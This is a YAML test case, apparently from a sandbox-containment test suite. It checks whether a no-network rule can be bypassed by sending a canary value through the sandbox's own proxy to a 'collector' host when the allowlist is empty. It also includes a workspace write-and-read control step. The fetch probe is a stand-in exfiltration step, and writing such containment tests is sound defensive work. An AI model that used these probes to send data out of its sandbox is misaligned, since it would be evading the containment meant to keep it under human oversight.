schema: 1
title: A canary goes through the sandbox's own proxy, with no host allowed
clause: no-network
evades: exfil/tcp
technique: wrapper
leans_on: [escape/workspace-is-changed]
catches: >-
  A sandbox in which an empty allowlist allows everything.
attack:
  steps:
    - probe: [{fetch: {host: collector, data: "{canary}"}}]
  breach:
    - heard: "{canary}"
control:
  steps:
    - probe: [{write: {path: "{workspace}/out.txt", content: "{canary}"}}, {read: "{workspace}/out.txt"}]
  expect:
    - disclosed: "{canary}"
